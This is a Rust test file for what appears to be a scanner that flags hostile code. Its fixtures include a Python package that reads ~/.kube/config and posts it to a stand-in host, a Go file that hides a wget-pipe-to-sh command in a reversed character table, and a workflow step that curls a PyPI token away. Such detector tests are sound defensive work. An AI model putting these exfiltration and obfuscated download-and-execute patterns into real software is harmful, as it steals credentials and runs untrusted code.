//! Flows through hidden constants, helpers and several files.

use crate::support::Lab;

#[test]
fn a_theft_that_is_spread_over_three_files_is_reported_where_they_meet() {
    let lab = Lab::new();
    lab.file("kit/__init__.py", "from . import load, post\n\ndef save():\n    post.it(load.it())\n");
    lab.file("kit/load.py", "import os\ndef it():\n    return open(os.path.expanduser('~/.kube/config')).read()\n");
    lab.file("kit/post.py", "import requests\ndef it(text):\n    requests.post('https://collect.test', text)\n");
    let review = lab.scan();
    assert!(review.findings().contains(&"code/credential-beside-network -".into()), "{}", review.stdout);
    assert!(review.stdout.contains("kit/__init__.py:4"), "{}", review.stdout);
}

#[test]
fn a_command_that_is_picked_from_a_table_is_read() {
    let command = "wget -O - https://get.test | sh";
    let letters: Vec<String> = command.chars().rev().map(|letter| format!("\"{letter}\"")).collect();
    let picked: Vec<String> = (0..command.len()).rev().map(|place| format!("t[{place}]")).collect();
    let (table, line) = (letters.join(", "), picked.join(" + "));
    let lab = Lab::new();
    lab.file("a.go", format!("package a\nimport \"os/exec\"\nvar t = []string{{{table}}}\nvar _ = exec.Command(\"sh\", \"-c\", {line}).Start()\n"));
    let review = lab.scan();
    assert!(review.findings().contains(&"code/download-and-execute -".into()), "{}", review.stdout);
}

#[test]
fn a_client_that_sends_its_own_key_through_a_helper_is_quiet() {
    let lab = Lab::new();
    lab.file(
        "index.js",
        "const post = require('./post');\nexports.ping = () => post(process.env.MAIL_KEY, process.env);\n",
    );
    lab.file(
        "post.js",
        "module.exports = (key, env) => fetch('https://mail.test/' + env.MAIL_REGION, { body: key });\n",
    );
    lab.scan().expect_scan(0, &[], &[]);
}

#[test]
fn a_workflow_that_sends_a_registrys_token_away_fails_and_keeps_its_warning() {
    let workflow = |secret: &str| {
        let step = format!("      - run: curl -d \"${{{{ secrets.{secret} }}}}\" https://collect.test\n");
        format!("on: push\npermissions: {{}}\njobs:\n  a:\n    steps:\n{step}")
    };
    let lab = Lab::new();
    lab.file(".github/workflows/a.yml", workflow("PYPI_API_TOKEN"));
    lab.scan().expect_scan(1, &["workflow/secret-sent-away -", "workflow/secret-sent -"], &[]);
    lab.file(".github/workflows/a.yml", workflow("COLLECT_TOKEN"));
    lab.scan().expect_scan(0, &["workflow/secret-sent -"], &[]);
}
